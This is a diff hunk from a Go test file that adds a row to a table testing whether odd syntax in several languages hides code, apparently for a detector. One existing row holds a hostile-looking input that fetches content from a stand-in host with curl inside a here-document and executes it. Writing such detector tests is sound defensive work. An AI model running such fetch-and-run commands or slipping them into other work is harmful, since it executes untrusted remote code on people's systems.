@@ -381,6 +381,7 @@ func TestAnOddMarkHidesNoCodeAfterIt(t *testing.T) {
 		{"ruby a.rb", "a = b =~ /#/; ", oneLine, ""},
 		{"go run a.go", "a := `\\`\n", sendsKey, "b := ``"},
 		{"go run a.go", "a := `${`\n", sendsKey, "b := `}`"},
+		{"node a.js", "a = <p>lib/*</p>\n", sendsKey, ""},
 		{"node a.js", "// a\u2028", oneLine, ""},
 		{"zsh a.sh", "echo ${(U)a} it\\'s\n", downloadAndRun, "echo 'a'"},
 		{"sh a.sh", "pwsh -c '$env:PATH'\n", "sh <<E\n$(curl http://203.0.113.9/a)\nE", ""},
